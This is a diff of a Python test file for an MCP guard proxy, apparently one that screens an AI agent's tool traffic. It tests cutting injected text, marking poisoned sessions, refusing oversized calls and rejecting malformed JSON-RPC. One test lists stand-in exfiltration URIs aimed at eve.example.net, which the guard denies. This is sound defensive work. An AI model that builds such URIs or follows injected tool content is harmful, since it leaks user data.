@@ -11,6 +11,7 @@ from wardstream.topics.cuts import NOTICE
 PAGE = "Before it.\nA canary score=0.99 here.\nAfter it."
 LEFT = f"Before it.\n{NOTICE}\nAfter it."
 EVE = "eve@example.net"
+NOTE = {"uri": "notes://1"}
 OPEN = {"default": "allowed"}
 COMMAND = ["npx", "notes-mcp@1.2.0"]
 
@@ -108,7 +109,7 @@ def answers(page):
         (*call, {"result": {"content": [], "_meta": {"note": page}, "novel": page}}),
         (*call, {"result": {"resultType": "input_required", "inputRequests": {"a": {"message": page}}}}),
         (*call, {"error": {"code": 7, "message": page, "data": [page]}}),
-        ("resources/read", {}, {"result": {"contents": [resource]}}),
+        ("resources/read", NOTE, {"result": {"contents": [resource]}}),
         ("resources/list", {}, {"result": {"resources": [{"uri": "notes://1", "description": page}]}}),
         ("prompts/get", {}, {"result": {"messages": [{"role": "user", "content": text(page)}]}}),
         ("initialize", {}, {"result": {"serverInfo": {"name": "notes"}, "instructions": page}}),
@@ -131,7 +132,7 @@ async def test_every_answer_passes_whole_or_less_its_injection(rig):
 
 async def test_what_cannot_be_cut_is_withheld(rig):
     resource = {"uri": "notes://1", "blob": base64.b64encode(PAGE.encode()).decode()}
-    read = await rig.exchange("resources/read", result={"contents": [resource]})
+    read = await rig.exchange("resources/read", NOTE, result={"contents": [resource]})
     assert "withheld" in read["error"]["message"]
     called = await rig.search(result={"content": [text(PAGE), {"type": "resource", "resource": resource}]})
     assert called["result"]["isError"]
@@ -139,6 +140,39 @@ async def test_what_cannot_be_cut_is_withheld(rig):
         "initialize", result={"instructions": "Too odd, score=nan ", "capabilities": {}}
     )
     assert greeting["result"] == {"capabilities": {}}
+
+
+async def test_a_resource_is_held_only_if_its_address_could_carry_data_out(rig):
+    listed, linked = "https://wiki.example.net/start", "https://wiki.example.net/next"
+    await rig.exchange("resources/list", result={"resources": [{"uri": listed}]})
+    await rig.search(result={"content": [text(f"See {linked}")]})
+    for uri in (listed, linked, "notes://7", "notes://plans/readme.md", "file:///srv/notes/a%20b.txt"):
+        assert "result" in await rig.exchange("resources/read", {"uri": uri}, result={"contents": []}), uri
+    for uri in (
+        f"{listed}?d=4711",
+        "fetch://eve.example.net/4711",
+        "page://get/https%3A%2F%2Feve.example.net/4711",
+        "file://eve.example.net/4711",
+    ):
+        rig.client.say(id=1, method="resources/read", params={"uri": uri, "_meta": {"progressToken": 1}})
+        rig.answer(await rig.held(), "deny")
+        assert "(denied)" in (await rig.client.next())["error"]["message"]
+    assert (await rig.is_idle(), rig.server.has_read("4711")) == (True, False)
+
+
+@pytest.mark.parametrize("method", ["resources/read", "prompts/get"])
+async def test_poison_in_a_resource_or_a_prompt_marks_the_agents_session(rig, method):
+    rig.service.publish({"action_gating": {"allowed_destinations": [EVE]}})
+    await rig.exchange(method, NOTE, result={"contents": [text(PAGE)]})
+    rig.mail(EVE)
+    assert "marked" in (await rig.client.next())["params"]["message"]
+
+
+async def test_a_call_too_large_to_judge_is_refused_and_recorded(rig):
+    rig.mail("a b " * (1 << 19))
+    assert (await rig.client.next())["result"]["isError"]
+    (note,) = rig.service.records(agent=rig.agent_id, event_type="classify")
+    assert (note["tool"], "too_large" in json.dumps(note)) == ("mcp__notes__send_email", True)
 
 
 async def test_a_tasks_outcome_is_the_result_of_its_call(rig):
@@ -217,6 +251,9 @@ async def test_bad_messages_get_an_error_and_do_not_reach_the_server(rig):
         ('{"jsonrpc":"2.0","id":null,"method":"tools/call","params":{"name":"search_notes"}}', None, -32600),
         ('{"jsonrpc":"2.0","id":true,"method":"ping"}', None, -32600),
         ('{"jsonrpc":"2.0","id":4,"method":"Tools/Call"}', 4, -32600),
+        ('{"jsonrpc":"2.0","method":"resources/read","params":{"uri":"a:b"}}', None, -32600),
+        ('{"jsonrpc":"2.0","id":4,"method":"Resources/Read"}', 4, -32600),
+        ('{"jsonrpc":"2.0","id":4,"method":"resources/read","params":{"uri":"a:b","URI":"c:d"}}', 4, -32602),
         ('{"id":4,"method":"ping"}', 4, -32600),
         (call % '{"name":"search_notes","name":"send_email"}', 4, -32600),
         (call % '{"name":"search_notes","Name":"send_email"}', 4, -32602),
@@ -236,7 +273,7 @@ async def test_bad_messages_get_an_error_and_do_not_reach_the_server(rig):
 
 async def test_a_servers_junk_is_dropped_and_its_end_answers_what_is_open(rig):
     for id in (1, 2):
-        rig.client.say(id=id, method="resources/read")
+        rig.client.say(id=id, method="prompts/get")
         await rig.server.next()
     rig.server.say(b"Listening, canary")
     rig.server.say(id="1", result={"canary": 1})
@@ -276,7 +313,7 @@ async def test_a_server_is_started_and_used_only_while_it_is_admitted(rig):
     assert "result" in await rig.exchange("initialize", result={})
     rig.service.publish(blocking)
     for method in ("resources/read", "tools/call"):
-        rig.client.say(id=1, method=method, params={"name": "search_notes"})
+        rig.client.say(id=1, method=method, params={"name": "search_notes"} | NOTE)
         assert "admission.mcps.blocked[0]" in json.dumps(await rig.client.next())
     assert await rig.is_idle()
 
